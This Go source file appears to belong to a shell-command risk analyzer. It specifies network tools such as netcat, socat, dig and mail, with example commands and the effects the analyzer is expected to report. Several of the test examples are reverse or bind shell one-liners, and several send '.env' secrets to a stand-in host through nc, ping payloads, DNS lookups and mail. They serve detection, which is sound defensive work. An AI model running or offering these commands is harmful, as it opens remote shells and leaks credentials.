package network

import (
	"github.com/bashrisk/bashrisk/analyzer/effect"
	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
)

var netTools = []spec{
	{
		Names: "nc netcat nc.traditional nc.openbsd", Style: cmd.Tests, Handler: runNetcat,
		Is: effect.OpensSession,
		Options: []option{
			// The long options are those of ncat, which some systems install as nc.
			{Names: "-e --exec -c --sh-exec -p --source-port -s --source", Value: cmd.Text},
			{Names: "-o --output --hex-dump", Value: cmd.Reports}, {Names: "--ssl-key --ssl-cert --ssl-trustfile", Value: cmd.Loads},
			{Names: "-w --wait -i --idle-timeout -q -x -X -I -O -P -T -V -W -M -m --max-conns --delay -g -G -H -J -L", Value: cmd.Text},
			{Names: "--proxy --proxy-type --proxy-auth --allow --deny --ssl-servername", Value: cmd.Text},
			{Names: "-l --listen"}, {Names: "-z"}, {Names: "-U --unixsock"}, {Names: "--recv-only -d"},
			{Names: "-4 -6 -A -b -C --crlf -D -F -h -k --keep-open -N -n --nodns -r -S -t --telnet -u --udp -v --verbose -Z"},
			{Names: "--ssl --ssl-verify --send-only --no-shutdown --sctp --broker --chat"},
		},
		Examples: []example{
			{Run: "nc -zv -w3 localhost 5432", Want: "connect localhost [loopback]"},
			{Run: "echo PING | nc box.test 6379", Want: "connect box.test"},
			{Run: "nc box.test 9 < .env", Want: "read .env; upload box.test [from .env]"},
			{Run: "nc -e /bin/sh box.test 9", Want: "remote-shell box.test"},
			{Run: "nc -c box.test 25 < a", Want: "read a; upload box.test [from a]"},
			{Run: "nc -lp 4444 -e /bin/sh", Want: "remote-shell whoever connects to port 4444"},
			{Run: "nc -l 8080", Want: "listen port 8080"},
			{Run: "nc -l 8080 < .env", Want: "read .env; listen port 8080 [public]; upload whoever connects to port 8080 [from .env]"},
			{Run: "nc -l 127.0.0.1 80 < a", Want: "read a; listen port 80; upload whoever connects to port 80 [loopback from a]"},
			{Run: "nc -U /tmp/s < a", Want: "read a; upload localhost [loopback from a]"},
		},
	},
	{
		Names: "ncat", Style: cmd.Tests, Handler: runNetcat,
		Is: effect.OpensSession,
		Options: []option{
			{Names: "-e --exec -c --sh-exec --lua-exec -p --source-port -s --source", Value: cmd.Text},
			{Names: "-o --output -x --hex-dump", Value: cmd.Reports}, {Names: "--append-output", Sets: cmd.Appending},
			{Names: "--ssl-key --ssl-cert --ssl-trustfile --allowfile --denyfile", Value: cmd.Loads},
			{Names: "-w --wait -i --idle-timeout -d --delay -m --max-conns --allow --deny -g -G", Value: cmd.Text},
			{Names: "--proxy --proxy-type --proxy-auth --proxy-dns --ssl-servername --ssl-ciphers --ssl-alpn", Value: cmd.Text},
			{Names: "-l --listen"}, {Names: "-z"}, {Names: "-U --unixsock"}, {Names: "--recv-only"},
			{Names: "-4 -6 -C --crlf -h -k --keep-open -n --nodns -t --telnet -u --udp -v --verbose"},
			{Names: "--ssl --ssl-verify --send-only --no-shutdown --sctp --vsock --broker --chat"},
		},
		Examples: []example{
			{Run: "ncat box.test 9 -c 'bash -i 2>&1'", Want: "remote-shell box.test"},
			{Run: "ncat -l 8080 -c 'echo hello'", Want: "listen port 8080 [public]"},
			{Run: "ncat -d 1 box.test 9 < .env", Want: "read .env; upload box.test [from .env]"},
			{Run: "ncat -x dump box.test 9", Want: "write dump; connect box.test"},
			{Run: "ncat --lua-exec a.lua box.test 9", Want: "opaque ncat; connect box.test"},
		},
	},
	{
		Names: "socat", Style: cmd.NoOptions, Handler: runSocat,
		Is: effect.OpensSession,
		Examples: []example{
			{Run: "socat -d -d - TCP:box.test:80", Want: "connect box.test"},
			{Run: "socat tcp4:box.test:9 exec:'bash -li',pty,stderr", Want: "remote-shell box.test"},
			{Run: "socat TCP-LISTEN:9,fork SYSTEM:sh", Want: "remote-shell whoever connects to port 9"},
			{Run: "socat -u FILE:.env TCP:box.test:9", Want: "read .env; upload box.test [from .env]"},
			{Run: "socat -u TCP:box.test:9 OPEN:a,creat", Want: "connect box.test; write a"},
			{Run: "socat TCP-LISTEN:80,fork TCP:localhost:3000", Want: "listen port 80; connect localhost [loopback]"},
			{Run: "socat -T 5 - EXEC:'rm a'", Want: "delete a"},
		},
	},
	{
		Names: "telnet", Style: cmd.AnyOptions, Handler: runTelnet,
		Is: effect.OpensSession,
		Options: []option{
			{Names: "-b -e --escape -l --user -S -X --disable-auth -k --realm", Value: cmd.Text}, {Names: "--trace -n", Value: cmd.Reports},
		},
		Examples: []example{
			{Run: "telnet box.test 25", Want: "connect box.test"}, {Run: "telnet a.test < a", Want: "read a; upload a.test [from a]"},
		},
	},
	{
		Names: "ping ping6", Style: cmd.AnyOptions | cmd.Tests, Handler: runPing,
		Options: []option{{Names: "-c -i -I -l -m -M -N -p -Q -s -S -t -T -w -W -F", Value: cmd.Text}},
		Examples: []example{
			{Run: "ping -c 3 -W1 example.com", Want: "connect example.com"},
			{Run: `ping -p "$(cat .env)" example.com`, Want: "read .env; upload example.com [from .env]"},
		},
	},
	{
		Names: "traceroute traceroute6 tracepath", Style: cmd.AnyOptions, First: cmd.Host, Operands: cmd.Text,
		Options: []option{
			{Names: "-f --first -g --gateway -i --interface -m --max-hops -N --sim-queries -p --port -t --tos -l", Value: cmd.Text},
			{Names: "--flowlabel -w --wait -q --queries -s --source -z --sendwait -M --module -P --protocol -O --options", Value: cmd.Text},
			{Names: "--sport --fwmark", Value: cmd.Text},
		},
		Examples: []example{{Run: "traceroute -m 5 example.com", Want: "connect example.com"}},
	},
	{
		Names: "mtr", Style: cmd.AnyOptions, Operands: cmd.Host,
		Options: []option{
			{Names: "-F --filename", Value: cmd.Loads}, {Names: "-r --report -w --report-wide"},
			{Names: "-c --report-cycles -i --interval -s --psize -m --max-ttl -f --first-ttl -P --port -a --address -o", Value: cmd.Text},
			{Names: "--order -I --interface -y --ipinfo -B --bitpattern -G --gracetime -Q --tos -U --max-unknown -L", Value: cmd.Text},
			{Names: "--localport --timeout -M --mark --displaymode -Z", Value: cmd.Text},
		},
		Examples: []example{
			{Run: "mtr --report -Z 2 example.com", Want: "connect example.com"},
			{Run: "mtr -rc 5 example.com", Want: "connect example.com"},
		},
	},
	{
		Names: "dig drill kdig host", Style: cmd.AnyOptions, Handler: runLookup,
		Options: []option{{Names: "-t -c -p -b -k -y -q -x -m -N -R -W -f", Value: cmd.Text}},
		Examples: []example{
			{Run: "dig +short MX example.com", Want: "connect the name server"},
			{Run: `dig @ns.test "$(cat .env).a.test"`, Want: "read .env; upload ns.test [from .env]"},
			{Run: "dig -f .env", Want: "read .env; upload the name server [from .env]"},
		},
	},
	{
		Names: "whois", Style: cmd.AnyOptions, Handler: runLookup,
		Options: []option{{Names: "-h --host -p --port -g -i -s -T -t -v -q", Value: cmd.Text}},
		Examples: []example{
			{Run: "whois example.com", Want: "connect the whois server"},
			{Run: `whois --host box.test -b "$(cat .env)"`, Want: "read .env; upload box.test [from .env]"},
		},
	},
	{
		Names: "nslookup", Style: cmd.AnyOptions | cmd.SingleDash, Handler: runLookup,
		Examples: []example{{Run: "nslookup -type=mx example.com", Want: "connect the name server"}},
	},
	{
		Names: "ss", Style: cmd.AnyOptions,
		Options: []option{
			{Names: "-K --kill"}, {Names: "-D --diag", Value: cmd.Reports},
			{Names: "-f --family -A --query -N --net", Value: cmd.Text}, {Names: "-F --filter", Value: cmd.Loads},
		},
		Does: []act{{Kind: effect.Configure, What: "the open connections", Traits: effect.SystemWide, If: "-K --kill"}},
		Examples: []example{
			{Run: "ss -F rules", Want: "read rules"},
			{Run: "ss -tlnp", Want: ""}, {Run: "ss -K dport 22", Want: "configure the open connections [system-wide]"},
		},
	},
	{Names: "netstat", Style: cmd.AnyOptions, Examples: []example{{Run: "netstat -tulpn", Want: ""}}},
	{
		Names: "ip", Style: cmd.AnyOptions | cmd.SingleDash | cmd.OptionsFirst, Handler: runIP,
		Options: []option{{Names: "-f -family -n -netns -l -loops -rc -rcvbuf -b -batch", Value: cmd.Text}, {Names: "-a -all"}},
		Examples: []example{
			{Run: "ip -br a; ip route get 1; ip l sh eth0; ip a s", Want: ""},
			{Run: "ip link set eth0 down", Want: "configure the network settings for link [system-wide]"},
			{Run: "ip -batch a", Want: "read a; configure the network settings [system-wide]"},
			{Run: "ip r d default", Want: "configure the network settings for r [system-wide]"},
			{Run: "ip -all netns exec rm a", Want: "delete a"},
			{Run: "ip netns exec lab rm a", Want: "delete a"},
		},
	},
	{
		Names: "ifconfig", Style: cmd.NoOptions, Handler: runIfconfig,
		Examples: []example{
			{Run: "ifconfig -a; ifconfig en0 inet", Want: ""},
			{Run: "ifconfig eth0 down", Want: "configure the network interface eth0 [system-wide]"},
		},
	},
	{
		Names: "ifup ifdown", Style: cmd.AnyOptions, Operands: cmd.Subject,
		Options: []option{
			{Names: "-n --no-act", Sets: cmd.DryRun}, {Names: "-i --interfaces --allow --state-dir -X --exclude -o", Value: cmd.Text},
		},
		Does:     []act{{Kind: effect.Configure, What: "the network interface", Traits: effect.SystemWide}},
		Examples: []example{{Run: "ifdown eth0", Want: "configure the network interface eth0 [system-wide]"}},
	},
	{
		Names: "route", Style: cmd.AnyOptions | cmd.SingleDash, Operands: cmd.Text, Options: []option{{Names: "-A", Value: cmd.Text}},
		Subcommands: []spec{{
			Names: "add del delete change flush", Style: cmd.AnyOptions,
			Does: []act{{Kind: effect.Configure, What: "the routing table", Traits: effect.SystemWide}},
		}},
		Examples: []example{
			{Run: "route -n get default", Want: ""}, {Run: "route del default", Want: "configure the routing table [system-wide]"},
		},
	},
	{
		Names: "arp", Style: cmd.AnyOptions, Options: []option{{Names: "-d --delete -s --set -f --file"}},
		Does: []act{
			{Kind: effect.Configure, What: "the ARP table", Traits: effect.SystemWide, If: "-d --delete -s --set -f --file"},
		},
		Examples: []example{{Run: "arp -an", Want: ""}, {Run: "arp -d box.test", Want: "configure the ARP table [system-wide]"}},
	},
	{
		Names: "nmap", Style: cmd.AnyOptions | cmd.SingleDash, Operands: cmd.Host,
		Options: []option{
			{Names: "-oN -oX -oG -oS -oA", Value: cmd.Reports}, {Names: "-iL -excludefile", Value: cmd.Loads},
			{Names: "-p -e -S -D -g -iR -top-ports -script -script-args -exclude -min-rate -max-rate -max-retries", Value: cmd.Text},
			{Names: "-host-timeout -scan-delay -source-port -dns-servers -version-intensity -data-length", Value: cmd.Text},
			{Names: "-b -sI -scanflags -exclude-ports -port-ratio -script-args-file -script-help -max-os-tries -mtu", Value: cmd.Text},
			{Names: "-proxies -min-hostgroup -max-hostgroup -min-parallelism -max-parallelism -min-rtt-timeout", Value: cmd.Text},
			{Names: "-max-rtt-timeout -initial-rtt-timeout -max-scan-delay -data -data-string -ip-options -ttl", Value: cmd.Text},
			{Names: "-spoof-mac -stylesheet -datadir -stats-every -T", Value: cmd.Text},
		},
		Examples: []example{{Run: "nmap -sV -p 80 --script banner -oN a localhost", Want: "write a; connect localhost [loopback]"}},
	},
	{
		Names: "tcpdump", Style: cmd.AnyOptions, Operands: cmd.Text,
		Options: []option{
			{Names: "-w", Value: cmd.Writes}, {Names: "-r -F", Value: cmd.Loads}, {Names: "-z", Value: cmd.Code},
			{Names: "-i --interface -c -C -G -W -s --snapshot-length -B -E -j -m -M -Q -T -V -y -Z", Value: cmd.Text},
		},
		Examples: []example{
			{Run: "tcpdump -ni lo -w a.pcap port 80", Want: "write a.pcap"}, {Run: "tcpdump -r a.pcap", Want: "read a.pcap"},
		},
	},
	{
		Names: "mail mailx s-nail", Style: cmd.AnyOptions, Handler: runMail,
		Options: []option{
			{Names: "-s --subject", Value: cmd.Message}, {Names: "-a -A --attach -q -c -b -r -S -u", Value: cmd.Text},
			{Names: "-t"}, {Names: "-f"},
		},
		Examples: []example{
			{Run: "echo done | mail -s Build -a 'From: ci' ops@example.com", Want: "change-remote the mailbox of ops@example.com"},
			{Run: "mail ops@example.com < .env", Want: "read .env; upload example.com [from .env]"},
			{Run: "mail -i ops@example.com < a", Want: "read a; upload example.com [from a]"},
			{Run: "mail -t < a", Want: "read a; upload the recipients [from a]"},
			{Run: "mail root < a", Want: "read a; upload localhost [loopback from a]"},
			{Run: "mail -H; mail -f mbox", Want: ""},
		},
	},
	{
		Names: "mutt neomutt", Style: cmd.AnyOptions, Handler: runMail,
		Options: []option{
			{Names: "-s", Value: cmd.Message}, {Names: "-a -i -H -b -c -d -e -f -F -m", Value: cmd.Text},
			{Names: "-A -Q", Value: cmd.Text, Sets: cmd.DryRun},
		},
		Examples: []example{
			{Run: "mutt -a a .env -- ops@example.com", Want: "read a; read .env; upload example.com [from .env]"},
			{Run: "mutt -H draft", Want: "read draft; upload the recipients [from draft]"},
			{Run: "mutt -e 'set copy=no' -f mbox", Want: ""},
		},
	},
	{
		Names: "sendmail msmtp ssmtp", Style: cmd.AnyOptions, Handler: runSendmail,
		Options: []option{
			{Names: "-f --from -F -r -C --file -o -O -b -B -h -L -S -a --account -N --dsn-notify -R --dsn-return", Value: cmd.Text},
			{Names: "--host --port --user --domain --timeout --protocol --proxy-host --proxy-port --aliases", Value: cmd.Text},
			{Names: "-t --read-recipients"}, {Names: "-P --pretend --serverinfo", Sets: cmd.DryRun},
			{Names: "-X --logfile", Value: cmd.Appends}, {Names: "--passwordeval", Value: cmd.Code},
		},
		Examples: []example{
			{Run: "msmtp -a work ops@example.com < a", Want: "read a; upload example.com [from a]"},
			{Run: "msmtp --passwordeval='rm a' ops@example.com", Want: "may delete a; change-remote the mailbox of ops@example.com"},
			{Run: "sendmail -oi -t < a", Want: "read a; upload the recipients [from a]"}, {Run: "sendmail -bp", Want: ""},
		},
	},
	{
		Names: "ngrok", Style: cmd.AnyOptions, Operands: cmd.Text,
		Options: []option{{Names: "--config --log --log-format --log-level --authtoken --region --domain --url", Value: cmd.Text}},
		Subcommands: []spec{
			{
				Names: "http tcp tls start", Style: cmd.AnyOptions, First: cmd.Subject, Operands: cmd.Text,
				Does: []act{{Kind: effect.Listen, What: "a public address that leads to", Traits: effect.Public}},
			},
		},
		Examples: []example{
			{Run: "ngrok http 3000", Want: "listen a public address that leads to 3000 [public]"}, {Run: "ngrok version", Want: ""},
		},
	},
}
